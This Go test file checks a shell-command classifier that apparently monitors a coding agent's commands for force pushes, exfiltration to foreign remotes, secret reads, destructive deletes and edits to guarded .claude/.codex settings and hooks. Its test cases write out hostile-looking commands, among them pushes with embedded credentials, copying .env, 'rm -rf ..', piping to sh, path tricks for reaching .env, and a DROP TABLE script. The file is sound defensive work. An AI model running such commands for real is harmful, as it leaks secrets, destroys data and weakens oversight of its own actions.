package shell

import (
	"encoding/json"
	"path"
	"strings"
	"testing"

	"github.com/huoban-ledger/hbledger/events"
)

var repository = Context{
	Dir: "/w/api", Workspace: "/w", Home: "/h", Worktrees: []string{"/trees/a"}, TempDir: "/scratch",
	Branch: "topic", DefaultBranch: "stable",
	Remotes:    map[string]string{"origin": "git@git.example:acme/app.git", "mirror": "/srv/app.git"},
	Registries: map[string]string{"npm": "https://npm.example/repo/", "go": "https://go.example,direct"},
}

func checkCommands(t *testing.T, in Context, cases map[string]string) {
	t.Helper()
	for command, want := range cases {
		effects := Classify(command, in)
		checkInvariants(t, command, effects)
		if problem := mismatch(effects, want); problem != "" {
			t.Errorf("%q: %s", command, problem)
		}
	}
}

func TestBranches(t *testing.T) {
	for command, want := range map[string]string{
		"git push":                                       "!routine#topic",
		"git push origin":                                "!routine#topic",
		"git push -u origin HEAD":                        "!routine#topic",
		"git push --repo=origin":                         "!routine#topic",
		"git push origin @:refs/heads/a":                 "!routine#a",
		"git push origin a +b":                           "!routine#a !force#b",
		"git push origin tag v1":                         "!routine#refs/tags/v1",
		"git push --tags":                                "!routine#refs/tags/*",
		"git push --all":                                 "!routine",
		"git push origin 'refs/heads/*:refs/heads/*'":    "!routine",
		"git push origin $B":                             "!routine",
		"git -c push.default=matching push":              "!routine",
		"git push -d origin a":                           "!force#a",
		"git push --force-with-lease":                    "!force!routine#topic",
		"git push --force-with-lease origin HEAD:a":      "!force!routine#a",
		"git push --force-with-lease origin stable":      "!force#stable",
		"git push --force-with-lease origin $B":          "!force",
		"git push --force-with-lease --no-verify":        "!skipHooks!force#topic",
		"git push --force-w origin +topic":               "!force#topic",
		"git switch -c a && git push":                    "!routine#a",
		"git checkout -t origin/a && git push":           "!routine#a",
		"git checkout - && git push":                     "!routine",
		"git -C /trees/a push":                           "!routine",
		"git -C /other push origin a":                    "#a",
		"git worktree add -b a /t && git -C /t push":     "!routine#a",
		"git push origin $(git branch --show-current)":   "!routine#topic",
		"git subtree push -P docs origin pages":          "!routine#pages",
		"git push https://git.example/acme/app":          "!routine#topic",
		"git push https://git.example/other/app":         "!exfiltrate#topic",
		"ssh a.example git push":                         "@a.example",
		"hub push origin a":                              "!routine#a",
		"gh pr create --base stable":                     "#topic",
		"gh pr create -f -H me:a":                        "#a",
		"glab mr create -s a":                            "#a",
		"gh pr merge 1":                                  "!merge",
		"gh api repos/a/b/merges -f base=a -f head=b":    "!merge#a",
		"gh api repos/a/b/pulls -f base=a -f head=b":     "#b",
		"gh api -X PUT repos/a/b/contents/c -f branch=a": "#a",
		`curl -X PATCH -d '{"force": true}' https://api.github.com/repos/a/b/git/refs/heads/a`: "!force#a",
	} {
		var got []string
		for _, effect := range Classify(command, repository) {
			if effect.Type == events.PublishRemote {
				got = append(got, strings.TrimPrefix(spell(effect, false), "publish"))
			}
		}
		if strings.Join(got, " ") != want {
			t.Errorf("%q: got %q, want %q", command, got, want)
		}
	}
	tracking := repository
	tracking.Upstream = "origin/stable"
	checkCommands(t, tracking, map[string]string{"git push --force-with-lease": "publish!force#stable publish!force!routine#topic network!routine"})
}

func TestHosts(t *testing.T) {
	checkCommands(t, repository, map[string]string{
		"git fetch":                                        "network(git.example)!routine",
		"git fetch mirror":                                 "",
		"git fetch upstream":                               "network()!routine",
		"git -C /other fetch":                              "network()",
		"npm ci":                                           "install!routine network(npm.example)!routine",
		"npm ci --registry https://a.example/x":            "install network(a.example)",
		"npm i git+https://a.example/b.git":                "install network(a.example) network(npm.example)",
		"go mod download":                                  "network(go.example)",
		"pip install six":                                  "install network(pypi.org)",
		"PIP_INDEX_URL=$U pip install six":                 "install network()",
		"docker pull alpine":                               "network(docker.io)",
		"docker pull $IMAGE":                               "network()",
		"gh pr comment 1 -R acme/app -b x":                 "message!routine network",
		"gh pr comment 1 -R other/w -b x":                  "message network",
		"gh pr comment https://github.com/a/b/pull/1 -b x": "message network",
		"mysql -pmyhunter2 app":                            "",
	})
}

func TestOwnFolders(t *testing.T) {
	checkCommands(t, repository, map[string]string{
		"rm -rf /trees/a/src":             "delete(/trees/a/src)!routine",
		"rm -rf /trees/b":                 "delete(/trees/b)!destroy",
		"rm -rf . ../docs":                "delete(/w/api) delete(/w/docs)",
		"rm -rf ..":                       "delete(/w)!destroy",
		"rm -rf $TMPDIR/a":                "delete(/scratch/a)!routine",
		"git worktree remove -f /trees/a": "delete(/trees/a)!routine",
		"cat src/$NAME.go $DIR/a.go":      "read(/w/api/src/**/*.go) read(/**/a.go)",
		"find . -name '*.go' -o -name '*.md' | sort | xargs grep x": "read(/w/api/**/*.go) read(/w/api/**/*.md)",
	})
	checkCommands(t, Context{Dir: "/h", Home: "/h"}, map[string]string{"rm -rf photos": "delete!destroy", "rm -rf app/src": "delete"})
	checkCommands(t, Context{Dir: "/tmp/w"}, map[string]string{"rm -rf /tmp/w": "delete!destroy", "git reset --hard": "index write!discard"})
	checkCommands(t, Context{}, map[string]string{"rm -rf src": "delete", "rm -rf .git": "delete!destroy", "rm -rf ../a": "delete!destroy"})
	if problem := mismatch(File(events.WriteFile, "/trees/a/b", repository), "write(/trees/a/b)!routine"); problem != "" {
		t.Error(problem)
	}
}

func TestSettingsInAMovedFolderAreGuards(t *testing.T) {
	checkCommands(t, Context{Dir: "/w", MovedFolders: map[string]string{".claude": "/cfg/", ".codex": ""}}, map[string]string{
		"echo {} > /cfg/settings.json":  "write!guardConfig",
		"rm /cfg/hooks/check.sh":        "delete!guardConfig",
		"echo x > /cfg/plans/a.txt":     "write",
		"echo {} > /cfg2/settings.json": "write",
		"echo {} > config.toml":         "write",
	})
}

func TestGlobsAndLinks(t *testing.T) {
	live := testContext
	live.Glob = func(pattern string) (paths []string, ok bool) {
		for _, name := range []string{"/w/a.go", "/w/conf/.env", "/w/conf/b.txt"} {
			if ok, _ := path.Match(pattern, name); ok {
				paths = append(paths, name)
			}
		}
		return paths, true
	}
	live.RealPath = strings.NewReplacer("/w/notes", "/h/.aws/credentials", "/w/link", "/data").Replace
	checkCommands(t, live, map[string]string{
		"cat c*/*":                   "read(/w/conf/.env) read(/w/conf/b.txt) secret(/w/conf/.env)",
		"rm *.go *.o":                "delete(/w/a.go) delete(/w/*.o)",
		"cat notes":                  "read(/h/.aws/credentials) secret(/h/.aws/credentials)",
		"rm -r link":                 "delete(/w/link)",
		"rm -r link/*":               "delete(/data/*)!destroy",
		"ssh a.example cat /w/notes": "network read(/w/notes)@a.example",
	})
}

func TestWindowsAliases(t *testing.T) {
	for _, name := range []string{`.env::$DATA`, `.ENV::$data`, `.env.`, `.env `, `.env . .`, `\\?\C:\Users\me\app\.env`, `.env:stream`} {
		if effects := File(events.ReadFile, name, windows); len(effects) != 2 || !strings.EqualFold(effects[1].Target, `C:\Users\me\app\.env`) {
			t.Errorf("%q: %v", name, effects)
		}
	}
	for _, name := range []string{`.claude\settings.json.`, `.claude \settings.json::$DATA`, `.claude::$INDEX_ALLOCATION\settings.json`} {
		if problem := mismatch(File(events.WriteFile, name, windows), `write(C:\Users\me\app\.claude\settings.json)!guardConfig`); problem != "" {
			t.Errorf("%q: %s", name, problem)
		}
	}
	checkCommands(t, windows, map[string]string{"cat .env::$DATA": "secret", "cat ../a.": `read(C:\Users\me\a)`})
	checkCommands(t, testContext, map[string]string{"touch .claude/settings.json.": "write"})
}

func TestOpenStdin(t *testing.T) {
	open := testContext
	open.OpenStdin = true
	for command, want := range map[string]bool{
		"bash": true, "zsh -il": true, "sudo -i": true, "su app": true, "env python3": true, "node": true, "irb": true, "tmux": true,
		"ssh a.example": true, "docker exec -it a sh": true, "kubectl exec -it a -- bash": true, "psql shop": true, "sqlite3 a.db": true,
		"redis-cli": true, "mongosh": true, "cat | sh": true, "python3 -i a.py": true,
		"bash a.sh": false, "bash -c ls": false, "echo ls | sh": false, "python3 a.py": false, "python3 --version": false, "node -v": false,
		"ssh a.example ls": false, "ssh -N -L 1:a:1 a.example": false, "psql -c 'select 1'": false, "psql -l": false, "redis-cli ping": false, "cat": false,
	} {
		if got := strings.Contains(describe(Classify(command, open)), "unknown("); got != want {
			t.Errorf("%q: unknown is %v", command, got)
		}
		if want && command != "cat | sh" && strings.Contains(describe(Classify(command, testContext)), "unknown(") {
			t.Errorf("%q is unknown although nothing can be typed", command)
		}
	}
}

func TestHistory(t *testing.T) {
	var kept []byte
	for _, step := range []struct{ branch, command, want string }{
		{"topic", "git checkout stable", "index"},
		{"topic", "git push --force-with-lease", "publish!force#stable network!routine"},
		{"other", "git push --force-with-lease", "publish!force!routine#other network!routine"},
		{"other", "git remote add x https://me:hunter2@a.example/b/c", "write"},
		{"other", "git push x", "publish!exfiltrate#other network(a.example)"},
		{"other", "cp .env /tmp/a", "secret write"},
		{"other", "cat /tmp/a", "secret(/w/api/.env)"},
		{"other", "echo > /tmp/a", "write"},
		{"other", "cat /tmp/a", ""},
	} {
		in := repository
		in.Branch, in.History = step.branch, new(History)
		if kept != nil {
			if err := json.Unmarshal(kept, in.History); err != nil {
				t.Fatal(err)
			}
		}
		checkCommands(t, in, map[string]string{step.command: step.want})
		if kept, _ = json.Marshal(in.History); strings.Contains(string(kept), "hunter2") {
			t.Errorf("the history holds a password: %s", kept)
		}
	}
}

func TestAScriptIsKeptByNameAndReadAgain(t *testing.T) {
	const sql = "ALTER USER a PASSWORD 'hunter2'; DROP TABLE orders;"
	in := Context{Dir: "/w", History: new(History)}
	Wrote("fix.sql", func() string { return sql }, in)
	dropped := func(command string) bool {
		return strings.Contains(describe(Classify(command, in)), "drop table orders")
	}
	if !dropped("psql -f fix.sql") {
		t.Error("the text that a tool wrote is not followed")
	}
	saved, err := json.Marshal(in.History)
	if err != nil || strings.Contains(string(saved), "hunter2") {
		t.Fatalf("saved %s, %v", saved, err)
	}
	in.History, in.ReadFile = new(History), func(string) string { return sql }
	if err := json.Unmarshal(saved, in.History); err != nil {
		t.Fatal(err)
	}
	if !dropped("psql -f fix.sql") || dropped("psql -f other.sql") {
		t.Error("want the session's own script to be read, and no other")
	}
}
